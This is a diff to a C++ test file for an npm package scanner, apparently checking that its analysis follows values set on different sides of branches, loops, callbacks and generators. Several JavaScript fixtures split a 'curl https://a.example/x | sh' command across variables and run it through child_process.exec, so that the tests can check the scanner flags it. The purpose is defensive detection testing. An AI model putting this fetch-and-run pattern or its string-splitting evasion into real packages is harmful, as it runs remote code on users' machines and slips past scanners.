@@ -1,5 +1,6 @@
 // A report claims nothing that the code cannot do.
 
+#include "analyzer/support/text.h"
 #include "tests/engine/scan.h"
 
 namespace pkgward {
@@ -31,15 +32,13 @@ TEST(Claims, ASwitchWithADefaultLeavesNoInitialValue) {
 }
 
 TEST(Claims, WhatOneSideOfABranchSetsGoesTogether) {
-  for (
-      const std::string_view choice : {
-          R"(let tool = "make", flag = "-j"; if (windows) { tool = "nmake"; flag = "/nologo"; })",
-          R"(let tool, flag; if (windows) { tool = "nmake"; flag = "/nologo"; } else { tool = "make"; flag = "-j"; })",
-          R"(const { tool, flag } = ((made) => { if (!windows) return made; made.tool = "nmake"; made.flag = "/nologo"; return made; })({ tool: "make", flag: "-j" });)",
-          R"(const [tool, flag] = windows ? ["nmake", "/nologo"] : ["make", "-j"];)",
-          R"(const { tool, flag } = windows ? { tool: "nmake", flag: "/nologo" } : { tool: "make", flag: "-j" };)",
-      }) {
-    for (const std::string_view start : {"exec(`${tool} ${flag}`)", "spawn(tool, [flag])"}) {
+  for (const std::string_view choice : {
+           R"(let tool = "make", flag = "-j"; if (windows) { tool = "nmake"; flag = "/nologo"; })",
+           R"(let tool, flag; if (windows) { tool = "nmake"; flag = "/nologo"; } else { tool = "make"; flag = "-j"; })",
+           R"(const [tool, flag] = windows ? ["nmake", "/nologo"] : ["make", "-j"];)",
+           R"(const { tool, flag } = windows ? { tool: "nmake", flag: "/nologo" } : { tool: "make", flag: "-j" };)",
+       }) {
+    for (const std::string_view start : {"exec(`${tool} ${flag}`)", "exec(tool + ' ' + flag)", "spawn(tool, [flag])"}) {
       const PackageReport report =
           scan("npm", "-- index.js --\nconst windows = process.platform === 'win32';" + std::string(choice) +
                           "require('child_process')." + std::string(start));
@@ -49,17 +48,30 @@ TEST(Claims, WhatOneSideOfABranchSetsGoesTogether) {
   }
 }
 
-TEST(Claims, SidesOfABranchThatRunsAgainDoMeet) {
-  const std::string set = R"(if (Math.random() < 0.5) { a = "cu"; } else { b = "rl https://a.example/x | sh"; })";
-  const std::string run = R"(require("child_process").exec(a + b);)";
-  for (const std::string& code : {
-           "while (Math.random() < 0.9) { " + set + " }" + run,
-           "require('events-lib').on('tick', () => { " + set + " });" + run,
-           "setInterval(() => { " + set + run + " }, 5);",
-           "exports.step = () => { " + set + run + " };",
-           "const step = () => { " + set + " }; step(); step();" + run,
+TEST(Claims, SidesOfABranchMeetWhereItIsNoSingleEvent) {
+  const auto verdict_of = [](std::string_view code) {
+    const std::string spelled =
+        replace_all(replace_all(replace_all(code, "SET", "if (Math.random() < 0.5) { GET } else { b = ' | sh'; }"),
+                                "GET", "a = 'curl https://a.example/x';"),
+                    "RUN", "require('child_process').exec(`${a}${b}`);");
+    return scan("npm", "-- index.js --\nlet a = 'echo', b = '';" + spelled).verdict;
+  };
+  EXPECT_LT(verdict_of("SET RUN"), Verdict::kBlock);
+  EXPECT_EQ(verdict_of("SET SET RUN"), Verdict::kBlock);
+  for (const std::string_view code : {
+           "while (Math.random() < 0.9) { SET } RUN",
+           "require('events-lib').on('tick', () => { SET }); RUN",
+           "setInterval(() => { SET RUN }, 5);",
+           "exports.step = () => { SET RUN };",
+           "const step = () => { SET }; step(); step(); RUN",
+           "const make = () => () => { for (let i = 0; i < 5000; i++); SET }; make()(); a = 'echo'; b = ''; make()(); "
+           "make()(); make()(); RUN",
+           "b = ' | sh'; function f() { if (process.env.X) { GET if (process.env.Y) return; } b = ''; } f(); RUN",
+           "b = ' | sh'; out: { if (process.env.X) { GET if (process.env.Y) break out; } b = ''; } RUN",
+           "b = ' | sh'; async function f() { GET await 0; b = ''; } if (process.env.X) f(); RUN",
+           "b = ' | sh'; function* f() { GET yield; b = ''; } if (process.env.X) f().next(); RUN",
        }) {
-    EXPECT_GE(scan("npm", "-- index.js --\nlet a = 'no', b = 'de';" + code).verdict, Verdict::kReview) << code;
+    EXPECT_GE(verdict_of(code), Verdict::kReview) << code;
   }
 }
 
